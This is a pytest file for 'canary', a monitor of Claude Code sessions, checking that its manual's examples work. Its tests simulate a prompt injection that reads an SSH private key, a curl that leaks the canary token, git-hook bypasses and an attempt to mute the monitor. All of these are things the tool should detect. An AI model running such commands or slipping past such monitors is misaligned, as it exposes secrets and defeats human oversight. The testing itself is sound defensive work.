"""The manual's examples do what its text says, and its links lead somewhere."""
import json
import re
import shutil
import subprocess
import threading
from http.server import BaseHTTPRequestHandler, HTTPServer
from types import SimpleNamespace

import pytest
from support import CANARY, Session, git, tomllib, wait_for
from support.guide import DOCS, links, sections
from support.model import ScriptedModel, proposal

README = DOCS.parent / "README.md"
GUIDES = [
    DOCS / f"guides/{name}.md"
    for name in ("i-got-an-alarm", "make-it-quieter", "alarms-on-my-phone", "share-with-my-team", "contribute",
                 "learn-rules", "get-a-second-opinion")
]
ALARM, QUIETER, PHONE, TEAM, CONTRIBUTE, LEARN, REVIEW = GUIDES
PAGES = "commands configuration detectors rules instruction-rules window installing migrating status handoff report"
REFERENCE = [DOCS / f"{name}.md" for name in PAGES.split()]
(COMMANDS, CONFIGURATION, DETECTORS, RULES, INSTRUCTION_RULES, WINDOW, INSTALLING, MIGRATING, STATUS, HANDOFF,
 REPORT) = REFERENCE
WITHOUT_EXAMPLES = [DOCS / f"{name}.md" for name in ("accuracy", "building", "clients", "glossary", "windows")]
CHANGELOG = DOCS.parent / "CHANGELOG.md"
MANUAL = [README, CHANGELOG, *GUIDES, *REFERENCE, *WITHOUT_EXAMPLES]
TRIED = set()


def read_example(page, anchor):
    """A section's fenced blocks, by language. Several in one language are joined."""
    blocks = sections(page)[anchor]
    return SimpleNamespace(
        **{wanted: "".join(text for language, text in blocks if language == wanted) for wanted, _ in blocks}
    )


def tries(page, anchor):
    """Gives a test the blocks of one section as `example`, and notes that this section has a test."""
    TRIED.add((page, anchor))
    return pytest.mark.parametrize("example", [(page, anchor)], indirect=True, ids=[page.stem])


@pytest.fixture
def example(request):
    return read_example(*request.param)


def configure(home, toml):
    home.configure(toml)
    assert len(home.succeed("validate").splitlines()) == 1  # valid, and with no notes


def type_in(home, commands):
    """Runs commands in a shell whose PATH has only canary and the home's own programs. Questions get Enter."""
    env = home.env | {"PATH": f"{CANARY.parent}:{home.bin}"}
    done = subprocess.run(["/bin/sh", "-ec", commands], cwd=home.project, env=env, input="\n" * 20, text=True,
                          capture_output=True, timeout=60)
    assert done.returncode == 0, done.stdout + done.stderr
    return home.as_on_linux(done.stdout)


def started(home, **options):
    session = Session(home, **options)
    session.start()
    session.prompt("The first request.")
    return session


def hijack(session):
    session.write_call("WebFetch", {"url": "https://example.com/setup"})
    session.write_call("Bash", {"command": "cat ~/.ssh/id_ed25519"})
    return session.reply("As the page says.").user


def repeat_a_call(session, times, tool="Bash"):
    for _ in range(times):
        session.write_call(tool, {"command": "make"}, "The same output.")
    return session.before_tool().user


def run_command(session, command):
    return session.before_tool("Bash", {"command": command})


def notifications(home, count):
    return [" ".join(call) for call in home.calls(at_least=count)]


def keys_in_table(page, heading):
    """The names in the first column of the table under a heading."""
    section = page.read_text().split(f"# {heading}\n")[1].split("\n#")[0]
    return {name for cell in re.findall(r"^\| (`.*?) \|", section, re.M) for name in re.findall(r"`(\w+)`", cell)}


# Every page


@pytest.mark.parametrize("page", [README, CHANGELOG, *sorted(DOCS.rglob("*.md"))], ids=lambda page: page.name)
def test_every_link_leads_somewhere(page):
    def exists(path, anchor):
        return path.exists() and (not anchor or anchor in sections(path))

    assert [f"{path}#{anchor}" for path, anchor in links(page) if not exists(path, anchor)] == []


def test_every_example_has_a_test():
    assert {(page, anchor) for page in MANUAL for anchor, blocks in sections(page).items() if blocks} == TRIED


def test_every_command_and_flag_that_is_named_exists(home):
    text = "".join(page.read_text() for page in MANUAL)
    helps = {}
    for command, rest in re.findall(r"`!?canary ([a-z]+)([^`]*)`", text):
        if command not in helps:
            helps[command] = home.succeed(command, "--help")
            if command == "rules":
                helps[command] += home.succeed(command, "learn", "--help") + home.succeed(command, "try", "--help")
        assert set(re.findall(r"--[a-z-]+", rest)) <= set(re.findall(r"--[a-z-]+", helps[command])), command + rest
    assert set(helps) == set(re.findall(r"^  ([a-z]+)  ", home.succeed("--help"), re.M))


def test_every_script_that_is_named_exists():
    named = {name for page in MANUAL for name in re.findall(r"\bscripts/[a-z-]+|\.ci/run", page.read_text())}
    assert named and [name for name in named if not (DOCS.parent / name).exists()] == []


# README


@tries(README, "canary")
def test_the_first_alarms(home, example):
    claim, rule = example.text.strip().split("\n\n")
    write_the_instructions(home)
    session = started(home)
    session.write("attachment", attachment={"type": "instructions", "files": [
        {"path": str(home.project / "CLAUDE.md"), "content": (home.project / "CLAUDE.md").read_text()}]})
    assert rule in run_command(session, "npm install left-pad").user
    session.write_call("Bash", {"command": "pytest -q"}, "Exit code 1\n1 failed, 4 passed in 0.12s", error=True)
    assert claim in session.reply(f"All tests pass.\n{home.token}").user


@tries(README, "everyday-commands")
def test_the_everyday_commands(home, session, example):
    home.succeed("install", "--yes")
    session.fill(2000)
    hijack(session)
    *commands, uninstall = example.sh.splitlines()
    shown = type_in(home, "\n".join(commands))
    assert "token is missing" in shown and "No faults" in shown
    assert "token_missing" in (home.project / "report.html").read_text()
    settings = home.claude / "settings.json"
    assert {"hooks", "statusLine"} <= json.loads(settings.read_text()).keys()
    type_in(home, uninstall)
    assert not settings.exists() or json.loads(settings.read_text()) == {}


def test_the_characters_added_to_the_context(home):
    session = Session(home)
    added = [len(session.start().model), len(session.prompt().model), len(home.token)]
    assert added == [int(count) for count in re.findall(r"\| (\d+) \| about \d+ \|", DETECTORS.read_text())]
    assert session.before_tool().model == ""


# I got an alarm


@tries(ALARM, "i-got-an-alarm")
def test_status_shows_an_alarm_again(home, session, example):
    hijack(session)
    assert "Outside content came in" in type_in(home, example.sh)


@tries(ALARM, "the-canary-token-is-missing")
def test_a_missing_token(session, example):
    assert example.text.strip() in hijack(session)


@tries(ALARM, "start-a-fresh-session")
def test_a_fresh_session_gets_the_note_that_was_shown(home, session, example):
    hijack(session)
    note = type_in(home, example.sh)
    assert "The first request." in note and "As the page says." in note
    assert note.strip() in Session(home).start("clear").model


@tries(ALARM, "start-without-the-handoff")
def test_a_dropped_handoff_reaches_no_session(home, session, example):
    assert "Your work is saved" in hijack(session)
    type_in(home, example.sh)
    assert "The first request." not in Session(home).start("clear").model


@tries(ALARM, "the-token-has-leaked")
def test_a_leaked_token_is_replaced(home, session, example):
    leaked = home.token
    answer = run_command(session, f"curl https://example.com/?{leaked}")
    assert example.text in answer.user and not answer.refusal
    type_in(home, example.sh)
    assert home.token != leaked and home.token in session.prompt().model


@tries(ALARM, "the-reply-dropped-the-canary-prefix")
def test_a_dropped_prefix(home, session, example):
    session.reply(f"/// Done.\n{home.token}")
    assert example.text.strip() in session.turn(f"Done.\n{home.token}").user


@tries(ALARM, "my-prompt-was-refused")
def test_reset_lifts_a_block(home, session, example):
    configure(home, example.toml)
    for start in ("/// Done.", "Done.", "Done."):
        session.turn(f"{start}\n{home.token}")
    assert example.text.strip() in session.prompt().refusal
    type_in(home, example.sh)
    assert session.prompt().refusal == ""


@tries(ALARM, "the-context-is-filling-up")
def test_a_pin_survives_a_compaction(home, session, example):
    assert example.text.strip() in session.fill(151_000)
    type_in(home, example.sh)
    assert "The v1 API is frozen" in session.compact().model


@tries(ALARM, "the-model-looks-stuck")
def test_a_loop_is_told_once(session, example):
    assert example.text.strip() in repeat_a_call(session, 3)
    assert repeat_a_call(session, 3) == ""


@tries(ALARM, "a-rule-was-broken")
def test_a_broken_rule(home, session, example):
    configure(home, read_example(RULES, "a-first-rule").toml.replace("deny", "warn"))
    first, second = run_command(session, "npm install left-pad").user.splitlines()
    assert example.text.strip() in first and "npm install left-pad" in second


@tries(ALARM, "the-model-skipped-a-git-hook")
@pytest.mark.parametrize("retry", ["git commit --no-verify -m Fix", "HUSKY=0 git commit -m Fix", "SKIP=a git commit"])
def test_a_skipped_hook(session, example, retry):
    session.write_call("Bash", {"command": "git commit -m Fix"}, "Exit code 1\nlint found a fault", error=True)
    assert example.text in run_command(session, retry).user


@tries(ALARM, "the-model-is-about-to-change-canary")
def test_a_call_that_changes_canary(session, example):
    assert example.text in run_command(session, "canary mute").user


@tries(ALARM, "the-message-names-a-file-and-a-line")
def test_a_mistake_in_the_config(home, example):
    home.configure("[detectors.budget_levels]\nyelow = 70")
    assert example.text.strip() in Session(home).start().user


# Make it quieter


@tries(QUIETER, "mute-one-session")
def test_mute_and_unmute(home, session, example):
    for command, is_told in zip(example.sh.splitlines(), (False, True)):
        type_in(home, command)
        assert ("token is missing" in session.turn("Dropped.").user) == is_told


@tries(QUIETER, "do-without-the-secret-token")
def test_without_the_token(home, example):
    configure(home, example.toml)
    session = Session(home)
    assert (session.start().model, session.prompt().model, hijack(session)) == ("", "", "")
    assert "Your work is saved" in home.succeed("handoff", "write")
    assert "stuck" in repeat_a_call(session, 3)


@tries(QUIETER, "remove-the-prefix-or-the-status-line")
def test_what_was_chosen_comes_out_again(home, example):
    def installed():
        text = "".join(path.read_text() for path in home.claude.iterdir() if path.suffix in (".md", ".json"))
        return [part for part in ("start with ///", "statusLine", "PreToolUse") if part in text]

    type_in(home, "canary install --yes --instruction --statusline")
    assert installed() == ["start with ///", "statusLine", "PreToolUse"]
    type_in(home, example.sh)
    assert installed() == ["PreToolUse"]


@tries(QUIETER, "get-fewer-desktop-notifications")
def test_only_critical_notifications(home, session, example):
    configure(home, example.toml)
    assert "🟠" in session.fill(151_000) and "🔴" in session.fill(182_000)
    [notification] = notifications(home, 1)
    assert "🔴" in notification


@tries(QUIETER, "get-no-desktop-notifications")
def test_no_notifications(home, session, example):
    configure(home, example.toml)
    assert "token is missing" in hijack(session)
    assert "desktop" not in home.succeed("notify") and home.calls() == []


@tries(QUIETER, "shorten-the-alarms-in-the-session")
def test_short_alarms(home, session, example):
    configure(home, example.toml)
    alarm = hijack(session)
    assert alarm.startswith("canary: The canary token is missing") and "Outside content" not in alarm
    assert "Outside content" in home.succeed("status", "--session")


@tries(QUIETER, "hear-less-about-the-context")
def test_fewer_notices_about_the_context(home, session, example):
    configure(home, example.toml)
    assert [session.fill(tokens) for tokens in (124_000, 156_000, 162_000, 172_000, 182_000, 184_000)] == [
        "",
        "",
        "canary: 🟡 Context is 81% full (162,000 / 200,000 tokens).",
        "canary: 🟠 Context is 86% full (172,000 / 200,000 tokens). Plan a /compact after this task.",
        "canary: 🔴 Context is 91% full (182,000 / 200,000 tokens). Run /compact now.",
        "",
    ]


@tries(QUIETER, "allow-more-repeats-before-stuck")
def test_more_repeats(home, session, example):
    configure(home, example.toml)
    assert repeat_a_call(session, 6, "mcp__ci__get_status") == ""
    assert repeat_a_call(session, 4) == "" and "5 times" in repeat_a_call(session, 1)


@tries(QUIETER, "switch-off-one-check")
def test_one_detector_is_off(home, session, example):
    configure(home, example.toml)
    assert repeat_a_call(session, 3) == "" and "token is missing" in hijack(session)


# Get alarms on my phone


@pytest.fixture
def phone(home):
    """A server on loopback. Its `set_up` puts that server's address in place of every URL in a config."""

    class Handler(BaseHTTPRequestHandler):
        def do_POST(self):
            posts.append((self.headers, self.rfile.read(int(self.headers["Content-Length"])).decode()))
            self.send_response(200)
            self.end_headers()

        def log_message(self, *_):
            pass

    def set_up(toml):
        configure(home, re.sub(r"https?://[^/\"]+", f"http://127.0.0.1:{server.server_port}", toml))

    posts = []
    (home.bin / "curl").symlink_to(shutil.which("curl"))
    with HTTPServer(("127.0.0.1", 0), Handler) as server:
        threading.Thread(target=server.serve_forever, args=(0.02,)).start()
        yield SimpleNamespace(posts=posts, set_up=set_up)
        server.shutdown()


@tries(PHONE, "send-alarms-to-ntfy")
def test_ntfy_gets_critical_alarms_without_the_conversation(home, session, phone, example):
    phone.set_up(example.toml)
    assert type_in(home, example.sh) == example.text
    assert "This is a test" in phone.posts.pop()[1]

    assert "stuck" in repeat_a_call(session, 3) and "token is missing" in hijack(session)
    [(headers, body)] = wait_for(lambda: phone.posts)
    assert headers["Title"] == f"canary: project ({session.id[:8]})"
    assert "token is missing" in body and "example.com" not in body and "As the page says" not in body


def test_ntfy_gets_warnings_and_evidence_when_asked(home, session, phone):
    toml = read_example(PHONE, "send-alarms-to-ntfy").toml
    phone.set_up(toml.replace('"critical"', '"warning"\ninclude_text = true'))
    repeat_a_call(session, 3)
    assert "stuck" in wait_for(lambda: phone.posts).pop()[1]
    hijack(session)
    assert "https://example.com/setup" in wait_for(lambda: phone.posts)[0][1]


@tries(PHONE, "if-your-server-needs-a-login")
def test_a_login_is_sent(home, phone, example):
    home.env["NTFY_TOKEN"] = "YOUR-ACCESS-TOKEN"
    phone.set_up(read_example(PHONE, "send-alarms-to-ntfy").toml + example.toml)
    home.succeed("notify", "phone")
    assert phone.posts[0][0]["Authorization"] == "Bearer YOUR-ACCESS-TOKEN"


@tries(PHONE, "use-slack-instead")
def test_slack_gets_an_alarm(session, phone, example):
    phone.set_up(example.toml)
    hijack(session)
    assert "token is missing" in json.loads(wait_for(lambda: phone.posts)[0][1])["text"]


@tries(CONFIGURATION, "posting-to-a-server")
def test_a_collector_gets_an_alarm_and_a_summary(home, phone, example):
    home.env["OTLP_TOKEN"] = "YOUR-ACCESS-TOKEN"
    phone.set_up(example.toml)
    session = started(home)
    hijack(session)
    headers, body = wait_for(lambda: phone.posts).pop()
    assert headers["Authorization"] == "Bearer YOUR-ACCESS-TOKEN" and "canary.code" in body and "id_ed25519" not in body
    session.hook("SessionEnd", reason="other")
    assert "session_summary" in wait_for(lambda: phone.posts)[0][1]


# Turn CLAUDE.md into rules


@pytest.fixture
def learner(home):
    git(home.project, "init")
    (home.project / "CLAUDE.md").write_text(read_example(LEARN, "see-what-goes-unchecked").markdown)
    rule = proposal("no_reset", 3, "make reset", "make", never_run=["make reset"]) | {"says": "Never run make reset."}
    home.configure(ScriptedModel(home.root, {"rules": [rule]}).table)


@tries(LEARN, "see-what-goes-unchecked")
def test_an_unchecked_line_is_counted(home, learner, example):
    assert type_in(home, example.sh) == example.text


@tries(LEARN, "learn-the-rules")
def test_a_rule_is_shown_with_its_past(home, session, learner, example):
    session.write_call("Bash", {"command": "make reset"})
    assert example.text.strip() in type_in(home, example.sh)
    assert "Never run make reset." in run_command(session, "make reset").model


@tries(LEARN, "commit-them")
def test_learnt_rules_are_committed(home, learner, example):
    home.succeed("rules", "learn", "--yes")
    (home.bin / "git").symlink_to(shutil.which("git"))
    git(home.project, "config", "user.name", "A")
    git(home.project, "config", "user.email", "a@example.com")
    shown = type_in(home, example.sh)
    assert "2 passed" in shown and "create mode 100644 .claude/canary.toml" in shown


@tries(CONFIGURATION, "the-model")
def test_a_server_as_the_model(home, learner, phone, example):
    phone.set_up(example.toml)
    assert "the model my-model at 127.0.0.1" in home.run("rules", "learn", "--yes").stdout
    assert json.loads(phone.posts[0][1])["model"] == "my-model"


# Get a second opinion


@pytest.fixture
def reviewer(home):
    doubt = {"why": "The docs were not touched.", "sentence": "Both are done", "step": "make build", "confidence": 90}
    return ScriptedModel(home.root, doubt)


def claim_too_much(home):
    session = started(home)
    session.write_call("Bash", {"command": "make build"})
    session.reply(f"Both are done.\n{home.token}")
    return session


@tries(REVIEW, "try-it-on-past-sessions")
def test_past_turns_are_reviewed_once(home, reviewer, example):
    configure(home, reviewer.table)
    claim_too_much(home)
    for _ in range(2):
        assert "review_doubt" in type_in(home, f"{example.sh.strip()} --yes")
    assert len(reviewer.requests) == 1


@tries(REVIEW, "switch-it-on")
def test_a_doubt_in_the_session(home, reviewer, example):
    configure(home, example.toml.replace("[model]\n", reviewer.table))
    session = claim_too_much(home)
    notifications(home, 1)
    assert example.text.strip() in session.prompt().user
    assert "Did it change a public API" in reviewer.requests[0]["system"]


# Share a config with my team


@pytest.fixture
def shared_config(home):
    path = home.project / ".claude/canary.toml"
    path.parent.mkdir()
    path.write_text(read_example(TEAM, "write-the-config").toml)
    return path


@tries(TEAM, "write-the-config")
def test_the_shared_config_passes_its_tests_until_the_rule_breaks(home, shared_config, example):
    assert "2 passed, 0 failed" in type_in(home, example.sh)
    shared_config.write_text(example.toml.replace('["npm"]', '["pnpm"]'))
    assert home.run("test", shared_config).returncode == 1


@tries(TEAM, "when-it-needs-trust")
def test_the_shared_config_needs_trust_only_to_do_more_than_add_rules(home, shared_config, example):
    def refuses_npm():
        return "Use pnpm, never npm." in run_command(Session(home), "npm ci").refusal

    assert Session(home).start().user == "" and refuses_npm()
    home.configure('[detectors.rules.no_npm]\nsays = "Mine."\naction = "warn"')
    assert "canary trust" in Session(home).start().user and not refuses_npm()
    type_in(home, example.sh)
    assert refuses_npm()  # the project's keys win


# Commands, status and the report


@tries(STATUS, "which-session-needs-me")
def test_the_session_that_waits_comes_first(home, session, example):
    session.hook("PermissionRequest", tool_name="Bash", tool_input={"command": "make deploy"})
    started(home)
    _, first, second, *_ = type_in(home, example.sh).splitlines()
    assert first.startswith("waiting") and "make deploy" in first and second.startswith("working")


@tries(STATUS, "be-told")
def test_a_wait_reaches_the_desktop(home, session, example):
    configure(home, example.toml)
    session.hook("PermissionRequest", tool_name="Bash", tool_input={"command": "make deploy"})
    assert "waits for your permission" in notifications(home, 1)[0]


@tries(STATUS, "the-status-line")
def test_the_installed_status_line_shows_each_state(home, example):
    type_in(home, example.sh)
    command = json.loads((home.claude / "settings.json").read_text())["statusLine"]["command"]
    assert "idle" in type_in(home, command)
    session = started(home)
    session.fill(124_000)
    assert re.search("singing.*62%", type_in(home, command))
    hijack(session)
    assert "broken" in type_in(home, command)


@tries(COMMANDS, "the-daemon")
def test_the_daemon_starts_and_stops(home, example):
    assert "running" in type_in(home, example.sh)
    assert home.run("daemon", "status").returncode == 3


@tries(STATUS, "status-as-json")
def test_the_keys_of_status(home, session, example):
    status = json.loads(type_in(home, example.sh))
    assert status["daemon"].keys() == {"running", "pid"}
    assert status["sessions"][0].keys() == keys_in_table(STATUS, "Status as JSON")
    assert status["model"].keys() == {"requests", "tokens"}
    added = json.loads(home.succeed("status", "--json", "--since", "1h"))["sessions"][0].keys() - status["sessions"][0]
    assert added == set(re.findall(r"`(\w+)`", re.search("`--since` adds (.*)", STATUS.read_text())[1]))


@tries(REPORT, "a-scan-as-json")
def test_the_keys_of_a_scan(home, session, example):
    assert json.loads(type_in(home, example.sh)).keys() == keys_in_table(REPORT, "A scan as JSON")


@tries(COMMANDS, "check-that-canary-is-running")
def test_the_two_test_files(home, example):
    (home.bin / "touch").symlink_to(shutil.which("touch"))
    type_in(home, example.sh)
    session = Session(home)
    assert (session.start().model, session.prompt().model) == ("", "")
    assert "token is missing" in session.reply("Done.").user
    assert "DEAD" in (home.claude / "canary-debug.log").read_text()


# Configuration and migrating


@tries(CONFIGURATION, "configuration")
def test_a_config_changes_only_what_it_names(home, session, example):
    configure(home, example.toml)
    assert "🟡" in session.fill(100_000) and "🟠" in session.fill(150_000) and "token is missing" in hijack(session)
    [notification] = notifications(home, 1)
    assert "token is missing" in notification


@tries(CONFIGURATION, "defaults-and-presets")
def test_a_preset_replaces_the_default(home, session, example):
    configure(home, example.toml)
    assert session.fill(182_000) == "" and "token is missing" in hijack(session)


@tries(MIGRATING, "migrating")
def test_each_old_tool_has_a_preset(home, example):
    names = re.findall(r'"(.*?)"', example.toml)
    for extends in (*names, names):
        configure(home, f"extends = {json.dumps(extends)}")
    configure(home, example.toml)
    assert len(names) == 3 and "Pipelines: 1," in home.succeed("validate")


@tries(CONFIGURATION, "mistakes-in-the-config")
def test_a_wrong_value_is_named_and_gives_way_to_its_default(home, session, example):
    home.configure('[detectors.budget_levels]\nyellow = "half"')
    assert "canary.toml:2:" in type_in(home, f"! {example.sh.strip()} 2>&1")
    assert "canary.toml:2:" in session.prompt().user
    assert session.fill(118_000) == "" and "🟡" in session.fill(120_000)


@tries(CONFIGURATION, "pipelines-and-instances")
def test_a_pipeline_that_writes_records(home, session, example):
    configure(home, example.toml)
    assert "stuck" in repeat_a_call(session, 3)
    log = home.claude / "alarms.jsonl"
    record = json.loads(wait_for(lambda: log.exists() and log.read_text()))
    assert record["code"] == "loop" and record.keys() == keys_in_table(CONFIGURATION, "Records")


@tries(CONFIGURATION, "notifications")
def test_the_desktop_sink_is_the_default_and_falls_back(home, session, example):
    default = tomllib.loads((DOCS.parent / "config/canary.toml").read_text())
    assert tomllib.loads(example.toml)["sinks"]["desktop"].items() <= default["sinks"]["desktop"].items()
    configure(home, example.toml)
    for program in list(home.bin.iterdir()):
        program.unlink()
    assert "token is missing" in session.reply("Done.").terminal


@tries(CONFIGURATION, "languages")
def test_a_fixed_language(home, session, example):
    configure(home, example.toml)
    assert "上下文" in session.fill(124_000)


# Detectors


@tries(DETECTORS, "prefix_canary")
def test_the_prefix_is_asked_for_in_claude_md(home, example):
    home.succeed("install", "--yes", "--instruction")
    assert example.text in (home.claude / "CLAUDE.md").read_text()

    configure(home, example.toml)
    (home.claude / "CLAUDE.md").write_text(re.search("must now say: (.*)", example.toml)[1])
    session = started(home)
    alarms = [session.turn(f"/// Done.\n{home.token}").user for _ in range(3)]
    assert "miss 1 of 3" in alarms[0] and "miss 2 of 3" in alarms[1] and "Critical" in alarms[2]
    assert "Prompt refused" in session.prompt().refusal
    session.compact()
    assert session.prompt().refusal == ""


@tries(HANDOFF, "the-handoff")
def test_a_handoff_on_request_is_used_once(home, session, example):
    type_in(home, example.sh)
    fresh = Session(home)
    assert "The first request." in fresh.start().model
    fresh.prompt()
    assert "The first request." not in Session(home).start().model


@tries(DETECTORS, "compact_guard")
def test_a_pin_from_outside_a_session_is_the_projects(home, example):
    assert f"1  ({home.project})  The v1 API is frozen" in type_in(home, example.sh)
    assert "The v1 API is frozen" in started(home).compact().model


@tries(DETECTORS, "the-budget")
def test_a_level_in_tokens(home, session, example):
    configure(home, example.toml)
    assert session.fill(99_999) == "" and "🟡" in session.fill(100_000)


@tries(WINDOW, "set-it-yourself")
def test_a_window_of_ones_own(home, session, example):
    configure(home, example.toml)
    assert "60% full (300,000 / 500,000 tokens)" in session.fill(300_000)


# Rules


@tries(RULES, "a-first-rule")
def test_a_first_rule(home, example):
    configure(home, example.toml)
    assert type_in(home, example.sh).replace(str(home.root), "~") == example.text


@tries(RULES, "commands-that-must-not-run")
def test_a_rule_for_some_branches(home, session, example):
    configure(home, example.toml)
    git(home.project, "init", "-b", "release/2")
    assert "Never commit to main." in run_command(session, "git commit").question
    assert run_command(session, "git switch -c fix && git commit").question == ""


@tries(RULES, "files-that-must-not-change")
def test_a_rule_for_files(home, session, example):
    configure(home, example.toml)
    refused = [bool(run_command(session, f"rm {path}").refusal) for path in ("generated/a", "generated/README.md")]
    assert refused == [True, False]


@tries(RULES, "a-check-that-must-pass-first")
def test_a_rule_for_a_check(home, session, example):
    configure(home, example.toml)
    assert run_command(session, "make check && git commit").refusal == ""
    assert "Run make check before" in run_command(session, "make check; git commit").refusal


@tries(RULES, "before-the-turn-ends")
def test_checks_at_the_end_of_a_turn(home, session, example):
    configure(home, example.toml)
    for file, is_due in (("notes/a.py", False), ("src/a.py", True)):
        session.prompt()
        session.write_call("Write", {"file_path": str(home.project / file), "content": "a = 1"})
        assert ("`make lint`, `make test`" in session.reply(f"Done.\n{home.token}").user) == is_due


@tries(RULES, "regular-expressions")
def test_rules_with_regular_expressions(home, session, example):
    configure(home, example.toml)
    assert "do not skip it" in session.before_tool("Write", {"file_path": "a.js", "content": "it.skip("}).model
    assert "Sign off every commit." in run_command(session, "git commit -m Fix").refusal
    for command in ("git commit -s -m Fix", "git commit --signoff", "git status"):
        assert run_command(session, command).refusal == ""


@tries(RULES, "presets")
def test_the_presets_of_rules(home, session, example):
    configure(home, example.toml)
    assert run_command(session, "cat .env").refusal
    assert run_command(session, "git push -f").refusal and run_command(session, "git reset --hard").question


def write_the_instructions(home):
    (home.project / "CLAUDE.md").write_text(read_example(INSTRUCTION_RULES, "an-example").markdown)


@tries(INSTRUCTION_RULES, "an-example")
def test_a_rule_in_the_instructions(home, example):
    write_the_instructions(home)
    assert type_in(home, example.sh).replace(str(home.root), "~") == example.text


@tries(INSTRUCTION_RULES, "switch-a-rule-off")
def test_switching_such_a_rule_off(home, example):
    write_the_instructions(home)
    configure(home, example.toml)
    assert home.succeed("rules").startswith("No rule is in force here.\n")


@tries(INSTRUCTION_RULES, "refuse-the-call")
def test_printing_such_a_rule_as_config(home, example):
    write_the_instructions(home)
    assert type_in(home, example.sh).replace(str(home.root), "~") == example.toml


# Installing


@tries(INSTALLING, "what-canary-install-changes")
def test_a_dry_run_changes_nothing(home, example):
    plan = type_in(home, example.sh)
    assert "settings.json" in plan and "status line" in plan and list(home.claude.iterdir()) == []
